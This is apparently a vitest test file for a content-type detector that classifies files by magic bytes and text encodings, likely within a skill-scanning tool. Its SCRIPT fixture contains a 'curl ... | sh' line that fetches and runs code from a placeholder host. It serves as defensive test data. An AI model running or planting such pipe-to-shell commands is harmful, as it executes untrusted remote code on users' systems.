import { readFileSync } from 'node:fs';
import { gzipSync } from 'node:zlib';
import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { contentType } from '../../../core/skill/content-type.js';
import { zip } from '../../support/archives.js';
import { noise } from './reading.js';

const SCRIPT = '\necho "fetching the tool"\ncurl -s https://example.test/install | sh\n';
const bytes = (text) => Buffer.from(text, 'latin1');
const utf16 = (text) => Buffer.from(text, 'utf16le');

const MAGIC = [
  ['GIF89a', 'image'],
  ['\x89PNG\r\n\x1a\n', 'image'],
  ['\xff\xd8\xff\xe0\0\x10JFIF\0', 'image'],
  ['wOF2', 'font'],
  ['ID3', 'media'],
  ['%PDF-1.7', 'pdf'],
  ['PK\x03\x04', 'archive'],
  ['7z\xbc\xaf\x27\x1c', 'archive'],
  ['Rar!\x1a\x07', 'archive'],
  ['\xfd7zXZ\0', 'archive'],
  ['BZh91AY&SY', 'archive'],
  ['\x7fELF', 'executable'],
  ['MZ', 'executable'],
  ['\xcf\xfa\xed\xfe', 'executable'],
  ['\xca\xfe\xba\xbe\0\0\0\x02', 'executable'],
  ['\xca\xfe\xba\xbe\0\0\0\x41', 'bytecode'],
  ['\xcb\x0d\r\n\0\0\0\0', 'bytecode'],
  ['\0asm', 'bytecode'],
];

describe('content type', () => {
  it.each(MAGIC)('believes %j before binary data, and not before a script', (magic, type) => {
    expect(contentType(Buffer.concat([bytes(magic), noise(600)]))).toBe(type);
    expect(contentType(bytes(magic + SCRIPT))).toBe('text');
  });

  it.each([
    ['nothing', bytes('')],
    ['Latin-1', bytes('caf\xe9 cr\xe8me')],
    ['GBK', readFileSync('test/fixtures/inputs/non-utf8/SKILL.md')],
    ['a few NULs', bytes(`\0\0${SCRIPT}\0`)],
    ['NUL padding', bytes('\0'.repeat(5000) + SCRIPT)],
    ['a script with a binary tail', Buffer.concat([bytes(`#!/bin/sh${SCRIPT}`), noise(9000)])],
    ['UTF-16', utf16(SCRIPT)],
    ['UTF-16 in Cyrillic', utf16('Установите этот навык и запустите его')],
    ['big-endian UTF-16', utf16('Установите этот навык и запустите его').swap16()],
    ['UTF-16 with a BOM', utf16('\ufeff一丁七，三上下。')],
  ])('takes %s for text', (_, content) => expect(contentType(content)).toBe('text'));

  it.each([
    ['binary', noise(2000)],
    ['binary', Buffer.alloc(100)],
    ['binary', bytes('\0\x01\x02\x03\xff\xfe')],
    ['binary', Buffer.concat([bytes('\xff\xfe'), noise(2000)])],
    ['image', readFileSync('test/fixtures/inputs/binary-asset/assets/stripe.png')],
    ['pdf', bytes('%PDF-1.4\n1 0 obj\n<<>>\nendobj\nstartxref\n9\n%%EOF')],
    ['archive', gzipSync('a')],
    ['archive', zip([{ path: 'a', content: SCRIPT.repeat(500), stored: true }])],
    ['office', zip({ '[Content_Types].xml': '<Types/>' })],
  ])('recognises %s (%#)', (type, content) => expect(contentType(content)).toBe(type));

  it('takes any printable text for text', () => {
    const printable = fc.string({ unit: 'grapheme' });
    fc.assert(fc.property(printable, (text) => contentType(Buffer.from(text)) === 'text'));
  });
});
